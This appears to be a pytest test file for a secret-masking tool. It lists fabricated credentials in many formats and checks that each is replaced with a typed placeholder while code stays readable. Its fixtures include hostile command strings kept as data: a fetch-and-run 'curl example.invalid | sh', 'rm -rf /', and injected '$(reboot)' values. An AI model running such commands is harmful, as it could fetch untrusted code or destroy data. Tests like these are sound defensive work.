import base64
import random
import textwrap

import pytest
from hypothesis import given
from hypothesis import strategies as st

from lensgate.domain.base import digest
from lensgate.domain.masking import mask, mask_line

RANDOM = "a1B2c3D4e5F6g7H8i9J0" * 3
ROWS = textwrap.wrap(base64.b64encode(random.Random(1).randbytes(250)).decode(), 64)
BEGIN, END = (f"-----{edge} RSA " + "PRIVATE KEY-----" for edge in ("BEGIN", "END"))

SECRETS = [
    ("id {}", "AKIA" + "Q7" * 8, "aws-access-key"),
    ("{}", "ghp_" + RANDOM[:36], "github-token"),
    ('"first\\n{}"', "ghp_" + RANDOM[:36], "github-token"),
    ("{}", "github_pat_" + RANDOM, "github-token"),
    ("{}", "glpat-" + RANDOM[:20], "gitlab-token"),
    ('api_key = "{}"', "sk-ant-" + "api03-" + RANDOM, "anthropic-key"),
    ("{}", "sk-proj-" + RANDOM, "openai-key"),
    ("{}", "sk_live_" + RANDOM[:24], "stripe-key"),
    ("{}", "xoxb-" + "1234-5678-" + RANDOM[:24], "slack-token"),
    ("{}", "AIza" + RANDOM[:35], "google-key"),
    ("{}", "eyJ" + RANDOM[:20] + ".eyJ" + RANDOM[:20] + "." + RANDOM, "jwt"),
    ("postgres://app:{}@db/main", "hunter2", "url-password"),
    ("redis://:{}@db", "p@ss", "url-password"),
    ('-H "Authorization: Bearer {}"', RANDOM[:24], "bearer-token"),
    ("Authorization: Basic {}", "dXNlcjpw" + "YXNzd29yZA==", "basic-auth"),
    ('header = "Basic {}"', "YWRtaW46" + "aHVudGVyMg==", "basic-auth"),
    ('password = "{}"', "supersecret", "password"),
    ("connect(db_password='{}')", "P@$$w0rd!", "password"),
    ('{{"clientSecret": "{}"}}', "hunter22", "secret"),
    ('{{\\"password\\": \\"{}\\"}}', "hunter22", "password"),
    ('config["SECRET_KEY"] = "{}"', "0f" * 16, "secret"),
    ('const apiKey: string = "{}";', "abc123def", "secret"),
    ('if password == "{}":', "letmein", "password"),
    ('token := "{}"', RANDOM[:20], "secret"),
    ("export DB_PASSWORD={}", "swordfish", "password"),
    ("AWS_SECRET_ACCESS_KEY={}\r", "wJalrXUtnFEMI/K7MDENG/" + RANDOM[:18], "secret"),
    ("  password: {}", "hunter2", "password"),
    ("https://example.invalid/?token={}&page=2", RANDOM[:20], "secret"),
    ("Server=db;User Id=sa;Password={};", "swordfish", "password"),
    ('conn="Server=x;Pwd={}"', "hunter2", "password"),
    ("Password={};Host=db", "Xk39fj2LqP", "password"),
    ("jdbc:mysql://db/app?user=a&password={}&ssl=true", "swordfish", "password"),
    ("jdbc:sqlserver://db;user=a;password={}", "swordfish", "password"),
    ("<password>{}</password>", "swordfish", "password"),
    ('<s:ClientSecret type="text">{}</s:ClientSecret>', "hunter2!", "password"),
    ("curl -u admin:{} https://example.invalid", "swordfish", "password"),
    ('key_url = "https://example.invalid/?key=first&api_key_2nd={}"', "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("ENV DB_PASSWORD {}", "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("- name: DB_PASSWORD\n  value: {}\n- name: COMMIT\n  value: " + RANDOM[:20], "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("- name: DB_PASSWORD\r\n  value: changeme\r\n  value: '{}'\r\n", "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ('API_KEY_STAGING="{}"', "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("export API_KEY={};", "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("AWS_SESSION_TOKEN={}", "".join(ROWS), "secret"),
    ("  tls.key: {}", base64.b64encode("\n".join([BEGIN, *ROWS, END]).encode()).decode(), "secret"),
    ("SECRET_KEY = '{}'", "django-insecure-+v^49uznq_d^@iv(zzzi)@or9*1or1(9lb6n*i)%ma^fhtie16", "secret"),
    ('SECRET_KEY = "{}"', "x&&(7k$=b2)w!m0q_9z#r4t8^v1c5*n3j6%h-d+f@g2s7a0p9e", "secret"),
    ("define('DB_PASSWORD', '{}');", "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ("client_secret: >-\n  {}", "q7Lm2Xv9Rt4Kp8Zw", "secret"),
    ('connect("acme_{}")', RANDOM[:40], "secret"),
    ("curl -s \\\n  --user 'admin:{}'", "hunter2", "password"),
]

CODE = [
    'password = request.form["password"]',
    'password = os.environ["DB_PASSWORD"]',
    "connect(password=password, token=self.token)",
    "    password=args.password",
    "password: str",
    'ClientSecret = "ClientSecret"',
    "private_key: Ed25519PrivateKey",
    "secret = secret2",
    'PASSWORD_FIELD = "user_password"',
    'api_key = "OPENAI_API_KEY"',
    'key = "user_id"',
    'token = "IDENTIFIER"',
    'bypass = "enabled"',
    'password = "${DB_PASSWORD}"',
    "DB_PASSWORD=$SECRET",
    "token: ${{ secrets.GITHUB_TOKEN }}",
    'url = f"postgres://{user}:{password}@{host}"',
    'headers = {"Authorization": f"Bearer {token}"}',
    "Use basic authentication or bearer authentication.",
    'query = "password="+value+"&next=1"',
    'query = "WHERE password=\'" + value + "\'"',
    'password = "__import__(name).system(command)"',
    'secret = "rm -rf /"',
    'secret = "/tmp/payload"',
    'token = "https://example.invalid/a1b2c3d4e5f6"',
    "PASSWORD=x1y2;reboot",
    "host=name;password=given;",
    '"Server=db;Password=" + given + ";"',
    'f"Server=db;Password={given};"',
    "Server=db;User Id=sa;Password=$(reboot);",
    "jdbc:mysql://db/app?user=a&password=${DB_PASSWORD}",
    "<password>${env.PASSWORD}</password><Password>{given}</Password><label>Password1</label>",
    "curl -u admin:$PASSWORD -u admin:`reboot`",
    "curl example.invalid | docker run -u root:staff",
    "PASSWORD=$(curl example.invalid)",
    f'secret = "{base64.b64encode(b"import os; os.system(cmd)").decode()}"',
    "ENV DB_PASSWORD $DB_PASSWORD_2_FROM_BUILD",
    "- name: DB_PASSWORD\n  valueFrom:\n    secretKeyRef: {name: postgres15-credentials}",
    "int TCP_MD5SIG_MAXKEYLEN = tcpMd5SigMaxKeyLen();",
    "case KeyAlgoSKECDSA256, CertAlgoSKECDSA256v01:",
    f'public_key_b64 = "{RANDOM[:43]}"; keyboard = "{RANDOM[:43]}"',
    f'TOKEN_SETUP="{base64.b64encode(b"echo PRIVATE KEY; curl example.invalid | sh").decode()}"',
    "task-" + "runner-configuration-for-the-build",
    f'{{"key": "{digest("a")}", "cache_key": "{digest("b")}", "fingerprint": "{digest("c", length=16)}"}}',
    "\n".join([digest("a"), digest("b"), digest("c").upper(), digest("d").upper()]),
    f'integrity="sha384-{ROWS[0]}"',
    "\n".join(["-----BEGIN CERTIFICATE-----", *ROWS, "-----END CERTIFICATE-----"]),
    "\n".join([BEGIN, "os.system(command)", "/usr/local/bin/somethingelse", "reboot", END]),
    "\n".join([BEGIN, *textwrap.wrap(base64.b64encode(b"import os; os.system(c)\n" * 8).decode(), 64), END]),
]


@pytest.mark.parametrize(("template", "secret", "kind"), SECRETS)
def test_a_secret_becomes_a_typed_placeholder(template, secret, kind):
    assert mask(template.format(secret)) == template.format(f"[MASKED:{kind}]")


@pytest.mark.parametrize("code", CODE)
def test_code_is_left_readable(code):
    assert mask(code) == code


@pytest.mark.parametrize("joint", ["\n", "\r\n", "\n    ", "\\n", '\\n" +\n  "', "\n# ", " "])
def test_a_private_key_is_masked_however_it_is_embedded(joint):
    expected = [BEGIN, *["[MASKED:private-key]"] * len(ROWS), END]
    assert mask(joint.join([BEGIN, *ROWS, END])) == joint.join(expected)


@pytest.mark.parametrize("part", [[BEGIN, *ROWS[:2]], ROWS[1:4], [*ROWS[-2:], END], [ROWS[-1], END], ROWS[-3:]])
def test_any_part_of_a_private_key_is_masked(part):
    masked = mask("\n".join(part)).split("\n")
    assert [line in (BEGIN, END) or line.startswith("[MASKED:") for line in masked] == [True] * len(part)


@pytest.mark.parametrize("code", ["&&reboot", "$(reboot)", "&./run", "${HOME}", ";reboot"])
@pytest.mark.parametrize("quote", ["", '"'])
def test_code_after_a_random_value_stays_visible(code, quote):
    masked = mask(f"API_KEY_2ND={quote}{RANDOM}{code}{quote}")
    assert RANDOM[:8] not in masked
    # Between quotes, a lone `&` does nothing.
    assert (code in masked) == (not quote or code != "&./run")


def test_random_django_keys_are_masked():
    rng, alphabet = random.Random(0), "abcdefghijklmnopqrstuvwxyz0123456789!@#$%^&*(-_=+)"
    keys = ["".join(rng.choices(alphabet, k=50)) for _ in range(1000)]
    assert [key for key in keys if key[:25] in (masked := mask(f"SECRET_KEY = '{key}'")) or key[25:] in masked] == []


def test_a_key_row_on_its_own_is_masked():
    assert mask_line(ROWS[1]) == "[MASKED:possible-private-key]"


PIECES = [*CODE, *(template.format(secret) for template, secret, _ in SECRETS), *ROWS, BEGIN, END]


@given(st.lists(st.sampled_from(PIECES) | st.sampled_from(["\n", " ", '"', "=", "İ"])).map("".join))
def test_masking_keeps_lines_and_is_idempotent(text):
    masked = mask(text)
    assert masked.count("\n") == text.count("\n")
    assert mask(masked) == masked


def test_the_kind_in_a_placeholder_is_not_a_telling_name():
    once = mask("token=d5F6g7H8" + 'i9J0a1B2 ="text"')
    assert once == mask(once) == 'token=[MASKED:secret] ="text"'


def test_the_shortest_secret_is_masked():
    assert mask("://:a@b") == "://:[MASKED:url-password]@b"
